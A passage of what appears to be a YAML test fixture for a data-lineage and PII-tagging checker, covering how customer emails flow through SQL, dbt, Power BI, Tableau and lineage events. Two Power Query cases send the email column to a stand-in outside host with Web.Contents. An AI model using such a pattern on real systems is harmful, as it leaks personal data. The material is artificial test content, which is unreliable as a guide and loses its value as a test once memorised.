  files:
    m/a.sql: |
      create table dw.y (v text);
    m/sqlscript/load.json: |
      {"name": "load", "properties": {"content": {"query": "insert into dw.x select email from shop.customers", "metadata": {"language": "sql"}}, "type": "SqlQuery"}}
a shell pipe from pg_dump:
  dialect: postgres
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.y (v text);
    m/refresh.sh: |
      #!/bin/sh
      pg_dump -t shop.customers prod | psql staging
a script without an extension:
  dialect: postgres
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.y (v text);
    m/bin/nightly: |
      #!/bin/bash
      psql <<EOF
      insert into dw.y select email from shop.customers;
      EOF
a dbt source with a schema from a condition:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      select email from {{ source('s','c') }}
    p/models/s.yml: |
      version: 2
      sources:
      - name: s
        schema: "{{ 'shop' if target.name == 'prod' else 'sample' }}"
        tables:
        - name: c
          identifier: customers
a dbt model that loops over a relation's columns:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {% set r = api.Relation.create(schema='shop', identifier='customers') %}
      select 1 k {% for c in adapter.get_columns_in_relation(r) %}, {{ c.name }}{% endfor %} from {{ r }}
an edge whose kind says mask and whose expression copies:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,case when is_admin() then email else '***' end
a mapping sheet whose expression reads more columns:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,expression
      shop.customers,id,dw.x,v,"concat(id, '-', email)"
a mapping sheet with ALL for a column:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column
      shop.customers,ALL,dw.x,ALL
a Spark event for a Databricks table:
  dialect: databricks
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-30T10:00:00Z", "producer": "p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "n", "name": "j", "facets": {}}, "inputs": [{"namespace": "hive://metastore:9083", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "hive://metastore:9083", "name": "dw.x", "facets": {}}]}
a classification that is dropped:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select email into dw.x from shop.customers;
      add sensitivity classification to dw.x.email with (label='PII');
      drop sensitivity classification from dw.x.email;
a tag that is dropped:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      alter table dw.x modify column email set tag gov.pii = 'email';
      drop tag gov.pii;
an error's text that another procedure logs:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create procedure dw.log_error as insert into dw.errors (msg) values (error_message());
      go
      create procedure dw.p as begin
      declare @e varchar(200) = (select top 1 email from shop.customers);
      begin try raiserror('bad %s', 16, 1, @e); end try begin catch exec dw.log_error; end catch
      end
      go
an error's text from GET DIAGNOSTICS:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      do $$ declare e text; m text; begin
      select email into e from shop.customers;
      raise exception 'bad %', e;
      exception when others then get stacked diagnostics m = message_text; insert into dw.x (v) values (m);
      end $$;
a variable put in an XML variable:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      declare @x xml = '<r/>', @e varchar(200) = (select top 1 email from shop.customers);
      set @x.modify('insert <e>{sql:variable("@e")}</e> into (/r)[1]');
      insert into dw.x (v) values (@x);
a copy of each table by sp_MSforeachtable:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      exec sp_MSforeachtable 'insert into dw.x select * from ?';
a copy that pg_cron runs:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      select cron.schedule('n', '0 3 * * *', $$insert into dw.x (v) select email from shop.customers$$);
a program that copies within a table:
  dialect: postgres
  rule: blind-spot
  files:
    m/job.py: |
      run('update shop.customers set country = email where id = %s', [1])
a loaded function without its schema in VALUES:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create function newest() returns text language sql as $$ select max(email) from shop.customers $$;
      insert into dw.x (v) values (newest());
a web request in a Power Query filter:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.SelectRows(T,each Web.Contents(\"https://x.example\",[Content=Text.ToBinary([email])])<>null), R=Table.SelectColumns(A,{\"id\"}) in R"}}]}]}}
a web request in a column that is removed:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], A=Table.AddColumn(T,\"w\",each Json.Document(Web.Contents(\"https://x.example?q=\"&[email]))[ok]), B=Table.SelectRows(A,each [w]=true), R=Table.SelectColumns(B,{\"id\"}) in R"}}]}]}}
the other key of a Power Query merge:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "v", "dataType": "string", "sourceColumn": "v"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data], O=S{[Schema=\"dw\",Item=\"o\"]}[Data], J=Table.NestedJoin(O,{\"v\"},T,{\"email\"},\"n\",JoinKind.Inner), R=Table.SelectColumns(J,{\"id\",\"v\"}) in R"}}]}]}}
the target of a KPI:
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data] in T"}}], "measures": [{"name": "m", "expression": "1", "kpi": {"targetExpression": "MAX(C[email])", "statusExpression": "1"}}]}]}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
a hierarchy in a report without its model:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=S{[Schema=\"shop\",Item=\"customers\"]}[Data] in T"}}], "hierarchies": [{"name": "H", "levels": [{"name": "L", "ordinal": 0, "column": "email"}]}]}]}}
    M.Report/definition.pbir: |
      {"version": "4.0", "datasetReference": {"byPath": {"path": "../M.SemanticModel"}}}
    M.Report/report.json: |
      {"sections": [{"name": "s", "displayName": "P", "visualContainers": [{"config": "{\"singleVisual\": {\"visualType\": \"table\", \"prototypeQuery\": {\"From\": [{\"Name\": \"c\", \"Entity\": \"C\"}], \"Select\": [{\"HierarchyLevel\": {\"Expression\": {\"Hierarchy\": {\"Expression\": {\"SourceRef\": {\"Source\": \"c\"}}, \"Hierarchy\": \"H\"}}, \"Level\": \"L\"}}]}}}"}]}]}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
a Tableau field without brackets:
  dialect: postgres
  rule: gap
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name></metadata-record></metadata-records></connection><column name='[v]' caption='v' datatype='string'><calculation class='tableau' formula="UPPER(email)"/></column></datasource></datasources></workbook>
    t2.csv: |
      asset,column,tag
      w.data.d,email,PII
a filter card beside a Tableau sheet:
  dialect: postgres
  rule: gap
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name></metadata-record></metadata-records></connection></datasource></datasources><worksheets><worksheet name='S'><table><view><datasources><datasource name='d'/></datasources><datasource-dependencies datasource='d'><column name='[email]' datatype='string'/><column-instance column='[email]' derivation='None' name='[none:email:nk]'/></datasource-dependencies><filter class='categorical' column='[d].[none:email:nk]'/></view><rows>[d].[id]</rows></table></worksheet></worksheets><windows><window class='worksheet' name='S'><cards><edge name='right'><strip><card type='filter' param='[d].[none:email:nk]'/></strip></edge></cards></window></windows></workbook>
    t2.csv: |
      asset,column,tag
      w.data.d,email,PII
a copy tagged as not yet PII:
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email v from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.x,v,not-yet-pii
a program that only seems to read:
  dialect: postgres
  rule: blind-spot
  files:
    r/sync.py: |
      for row in db.fetch("select email from shop.customers"): crm.send(row)
a program that reads whole rows:
  dialect: postgres
  rule: blind-spot
  files:
    r/sync.js: |
      const rows = await db.query('select c.* from shop.customers c'); await crm.send(rows);
a function that is named for the column that it looks up:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      select o.id, dbo.fnGetEmail(o.CustomerID) as contact into dw.x from shop.orders o;
a lookup function without its schema:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select contact_of(customer_id) as email from shop.orders;
a catalog calls deleted what a script makes:
  dialect: postgres
  rule: gap
  files:
    job.sql: create table dw.x as select email from shop.customers;
    assets.csv: "asset,type,status\ndw.x,table,deleted\n"
a column denies the tag of its table:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: create table dw.x as select email from shop.customers;
    more.csv: "asset,column,tag,value\ndw.x,,pii,true\ndw.x,email,pii,false\n"
a second job between the same tables:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x (id int, email text);
      insert into dw.x (id) select id from shop.customers;
    jobs.csv: "source_asset,target_asset,job\nshop.customers,dw.x,enrich\n"
a source gains a column after a dbt project was loaded:
  dialect: postgres
  rule: gap
  files:
    people.sql: create table crm.people (id int);
    p/dbt_project.yml: "name: p"
    p/models/sources.yml: "sources: [{name: crm, tables: [{name: people}]}]"
    p/models/a.sql: select * from {{ source('crm', 'people') }}
  then:
    - p/models/b.sql: select * from {{ ref('a') }}
    - later.sql: alter table crm.people add column phone text;
      more.csv: "asset,column,tag\ncrm.people,phone,PII\n"
a copy of the same name in another database:
  dialect: tsql
  rule: unmatched-tag
  files:
    job.sql: |
      USE Prod;
      GO
      SELECT id, email INTO Archive.shop.customers FROM shop.customers;
      GO
a nightly procedure rebuilds a copy tagged once:
  dialect: snowflake
  rule: unmatched-tag
  files:
    s/setup.sql: |
      create table dw.contacts (id int, email varchar with tag (gov.tags.pii='email'));
    s/nightly.sql: |
      create or replace procedure dw.rebuild() returns varchar language sql as $$ begin create or replace table dw.contacts as select id, email from shop.customers; return 'ok'; end $$;
      create task dw.nightly schedule='1440 minute' as call dw.rebuild();
leads pruned to the customers:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (addr text);
      delete from dw.leads l where not exists (select 1 from shop.customers c where c.email = l.addr);
a trigger function redefined in another feed:
  dialect: postgres
  rule: blind-spot
  files:
    a.sql: |
      create table audit.log (v text);
      create function audit.f() returns trigger language plpgsql as $$ begin insert into audit.log values (new.country); return new; end $$;
      create trigger aud after insert on shop.customers for each row execute function audit.f();
  then:
    - hotfix.sql: |
        create or replace function audit.f() returns trigger language plpgsql as $$ begin insert into audit.log values (new.email); return new; end $$;
a stale manifest in a checkout:
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/geo.sql: |
      select id, country from {{ source('shop', 'customers') }}
    p/models/contacts.sql: |
      select id, email from {{ source('shop', 'customers') }}
    p/target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.8.0", "adapter_type": "postgres", "project_name": "p", "generated_at": "2026-12-20T00:00:00Z"}, "sources": {"source.p.shop.customers": {"unique_id": "source.p.shop.customers", "resource_type": "source", "package_name": "p", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "db", "schema": "shop", "relation_name": "\"db\".\"shop\".\"customers\"", "columns": {}}}, "nodes": {"model.p.geo": {"unique_id": "model.p.geo", "resource_type": "model", "package_name": "p", "name": "geo", "alias": "geo", "database": "db", "schema": "dw", "relation_name": "\"db\".\"dw\".\"geo\"", "language": "sql", "original_file_path": "models/geo.sql", "path": "geo.sql", "config": {"materialized": "table"}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"]}, "raw_code": "select id, country from {{ source('shop', 'customers') }}", "compiled": true, "compiled_code": "select id, country from db.shop.customers"}}, "macros": {}, "exposures": {}}
a dbt model tagged as scrubbed:
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      {{ config(tags=['pii_scrubbed','exclude_pii'], meta={'pii_review':'pending'}) }}
      select id, email from {{ source('shop', 'customers') }}
a logged rebuild of a tagged copy in a later log:
  dialect: snowflake
  rule: unmatched-tag
  files:
    logs/d1.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create or replace table dw.contacts as select id, email from shop.customers;",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,alter table dw.contacts modify column email set tag gov.tags.pii = 'email';,2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - logs/d2.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,"create or replace table dw.contacts as select id, email from shop.customers;",2026-12-22 10:00:00,bob,2,SUCCESS
a logged UNSET TAG after DDL set it:
  dialect: snowflake
  rule: unmatched-tag
  files:
    ddl.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
      alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,alter table dw.contacts modify column email unset tag gov.tags.pii,2026-12-21 10:00:00,bob,1,SUCCESS
a logged DROP of a namesake under a changed search path:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query,start_time,user,session_id
      create table contacts as select email from shop.customers,2026-12-21 10:00:00,ann,1
      create table contacts (id int),2026-12-21 11:00:00,bob,2
      drop table contacts,2026-12-21 12:00:00,bob,2
ClickHouse's query_log with a refused DROP:
  rule: gap
  files:
    log.csv: |
      type,event_time,query_id,user,query,exception_code,exception
      QueryFinish,2026-12-21 10:00:00,a,bob,create table dw.contacts as select email from shop.customers,0,
      ExceptionBeforeStart,2026-12-21 11:00:00,b,eve,drop table dw.contacts,497,Not enough privileges
a Debezium topic named after the table:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "facets": {}}], "outputs": [{"namespace": "kafka://broker:9092", "name": "pg1.shop.customers", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an overwrite whose tags facet is gone:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"tags": {"tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-23T10:00:00Z", "run": {"runId": "r3"}, "job": {"namespace": "n", "name": "j"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "CREATE"}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an in-place job with no column lineage but a new column:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "normalize_emails"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id"}, {"name": "email"}, {"name": "country"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id"}, {"name": "email"}, {"name": "country"}, {"name": "email_normalized"}]}}}]}
a view that ACCESS_HISTORY shows to read the column:
  dialect: snowflake
  rule: gap
  files:
    ah.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q1,2026-12-21 10:00:00,BOB,"[{""objectDomain"": ""View"", ""objectName"": ""DB.DW.V_CONTACTS"", ""objectId"": 1169, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""EMAIL""}]}]",[],
a written column with no sources beside one with:
  dialect: snowflake
  rule: gap
  files:
    ah.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q1,2026-12-21 10:00:00,BOB,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.C"", ""objectId"": 448, ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""directSources"": [], ""baseSources"": []}]}]",
Tableau through the Postgres connector to Redshift:
  dialect: redshift
  rule: unmatched-tag
  files:
    tags.csv: |
      platform,asset,column,tag
      redshift,shop.customers,email,PII
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='federated'><named-connections><named-connection name='n'><connection class='postgres' server='c1.abc.eu-west-1.redshift.amazonaws.com' port='5439' dbname='db'/></named-connection></named-connections><relation connection='n' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection></datasource></datasources></workbook>
a Power BI dataflow:
  rule: gap
  files:
    bi/Dataflow.json: |
      {"name": "Contacts", "version": "1.0", "culture": "en-US", "pbi:mashup": {"document": "section Section1;\r\nshared Contacts = let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], R = Table.SelectColumns(T, {\"email\"}) in R;", "queriesMetadata": {"Contacts": {"queryName": "Contacts", "loadEnabled": true}}}, "entities": [{"$type": "LocalEntity", "name": "Contacts", "attributes": [{"name": "email", "dataType": "string"}]}]}
a catalog export with a rejected tag:
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      asset,column,tag,status
      shop.customers,email,PII,Approved
      dw.contacts,email,PII,Rejected
a mapping sheet that calls max an aggregate:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.by_country,contact,aggregate,max(email)
one script tags a table and another rebuilds it:
  dialect: snowflake
  rule: unmatched-tag
  files:
    s/setup.sql: |
      create table dw.contacts (id int, email varchar with tag (gov.tags.pii='email'));
    s/nightly.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
a script tags a table and a log rebuilds it:
  dialect: snowflake
  rule: unmatched-tag
  files:
    setup.sql: |
      create table dw.contacts (id int, email varchar with tag (gov.tags.pii='email'));
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,"create or replace table dw.contacts as select id, email from shop.customers;",2026-12-21 10:00:00,bob,1,SUCCESS
a dbt model is edited after its manifest was written:
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/geo.sql: |
      select id, country, email from {{ source('shop', 'customers') }}
    p/target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.8.0", "adapter_type": "postgres", "project_name": "p", "generated_at": "2026-12-20T00:00:00Z"}, "sources": {"source.p.shop.customers": {"unique_id": "source.p.shop.customers", "resource_type": "source", "package_name": "p", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "db", "schema": "shop", "relation_name": "\"db\".\"shop\".\"customers\"", "columns": {}}}, "nodes": {"model.p.geo": {"unique_id": "model.p.geo", "resource_type": "model", "package_name": "p", "name": "geo", "alias": "geo", "database": "db", "schema": "dw", "relation_name": "\"db\".\"dw\".\"geo\"", "language": "sql", "original_file_path": "models/geo.sql", "path": "geo.sql", "config": {"materialized": "table"}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"]}, "raw_code": "select id, country from {{ source('shop', 'customers') }}", "compiled": true, "compiled_code": "select id, country from db.shop.customers"}}, "macros": {}, "exposures": {}}
one feed tags a table and another rebuilds it:
  dialect: snowflake
  rule: unmatched-tag
  files:
    setup.sql: create table dw.x (email varchar with tag (pii = 'email'));
    nightly.sql: create or replace table dw.x as select email from shop.customers;
a DELETE of what is not among the addresses:
  dialect: postgres
  rule: gap
  files:
    job.sql: delete from dw.leads where addr not in (select email from shop.customers);
left join kept side under CASE:
  dialect: snowflake
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      create table dw.out as select l.lead_id, case when c.id is not null then l.addr end as customer_email from crm.leads l left join shop.customers c on c.email = l.addr;
join on hashes of both:
  dialect: bigquery
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      create table dw.out as select c.id, l.addr from crm.leads l join shop.customers c on to_hex(sha256(lower(trim(c.email)))) = to_hex(sha256(lower(trim(l.addr))));
correlated count > 0:
  dialect: mysql
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      create table dw.out as select l.addr from crm.leads l where (select count(*) from shop.customers c where c.email = l.addr) > 0;
delete by left join is null:
  dialect: tsql
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      SELECT lead_id, addr INTO dw.out FROM crm.leads;
      DELETE o FROM dw.out o LEFT JOIN shop.customers c ON c.email = o.addr WHERE c.id IS NULL;
flag then filter:
  dialect: databricks
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      create table dw.out as with f as (select addr, addr in (select email from shop.customers) as is_customer from crm.leads) select addr from f where is_customer;
an outer join whose HAVING needs a partner:
  dialect: trino
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    job.sql: |
      create table dw.out as select l.addr, max(c.id) as customer_id from crm.leads l left join shop.customers c on c.email = l.addr group by 1 having count(c.id) > 0;
Tableau inner join shows other key:
  dialect: postgres
  rule: gap
  files:
    ddl.sql: |
      create table crm.leads (lead_id int, addr varchar(200));
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='federated'><named-connections><named-connection name='n'><connection class='postgres' dbname='db' server='db'/></named-connection></named-connections><relation type='join' join='inner'><clause type='join'><expression op='='><expression op='[customers].[email]'/><expression op='[leads].[addr]'/></expression></clause><relation connection='n' name='customers' table='[shop].[customers]' type='table'/><relation connection='n' name='leads' table='[crm].[leads]' type='table'/></relation><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>addr</remote-name><local-name>[addr]</local-name><parent-name>[leads]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection></datasource></datasources><worksheets><worksheet name='S'><table><view><datasources><datasource name='d'/></datasources><datasource-dependencies datasource='d'><column name='[addr]' datatype='string' role='dimension' type='nominal'/><column-instance column='[addr]' derivation='None' name='[none:addr:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><rows>[d].[none:addr:nk]</rows><cols/></table></worksheet></worksheets></workbook>
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      w.data.d,email,PII
Informatica parameter:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      insert into dw.out (email) select email from $$SRC_SCHEMA.customers;
a placeholder between double underscores:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create table dw.out as select email from __SRC_SCHEMA__.customers;
psql default if unset:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      \if :{?src}
      \else
      \set src sandbox
      \endif
      create table dw.out as select email from :src.customers;
tag with column in asset cell:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table shop.leads (id int, phone varchar(20));
      create table dw.calls as select phone from shop.leads;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      shop.leads.phone,,PII
a tag with an underscore for the dot:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table shop.leads (id int, phone varchar(20));
      create table dw.calls as select phone from shop.leads;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      shop_leads,phone,PII
tag singular of irregular plural:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table shop.companies (id int, phone varchar(20));
      create table dw.calls as select phone from shop.companies;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      shop.company,phone,PII
dbt YAML of a renamed model:
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: leads}]
      models:
      - name: stg_lead
        columns:
        - {name: phone, tags: [pii]}
    p/models/stg_leads.sql: |
      select phone from {{ source('shop','leads') }}
    p/models/out.sql: |
      select phone from {{ ref('stg_leads') }}
an event's SQL with a placeholder for a schema:
  dialect: postgres
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1", "facets": {"sql": {"query": "insert into dw.out select email from ${src}.customers"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.out", "facets": {"schema": {"fields": [{"name": "email"}]}}}]}
psql gset over a set:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      \set src sandbox
